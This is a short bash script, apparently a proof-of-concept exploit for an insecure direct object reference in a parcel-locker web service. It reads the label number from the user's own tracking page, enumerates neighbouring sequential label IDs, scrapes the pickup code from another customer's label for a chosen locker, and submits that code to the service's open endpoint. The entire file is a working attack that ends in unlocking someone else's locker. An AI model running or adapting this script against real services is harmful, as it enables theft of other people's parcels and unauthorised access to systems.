#!/usr/bin/env bash
set -euo pipefail

# Tracking numbers are random, but the page links to a label whose number is not.
own=$(curl -fsS "$LOCKERS_URL/track?number=$OWN_TRACKING" | grep -oP '/labels/\K\d+')

for number in $(seq $((own - 12)) $((own + 12))); do
  label=$(curl -fs "$LOCKERS_URL/labels/$number") || continue
  if [[ $label == *"Locker $TARGET_LOCKER<"* ]]; then
    code=$(grep -oP 'class="code">\K\w+' <<< "$label")
    curl -fsS "$LOCKERS_URL/open" --data "code=$code" > /dev/null
    echo "Label $number gave away the code $code."
    exit 0
  fi
done
echo "No label near $own is for locker $TARGET_LOCKER." >&2
exit 1
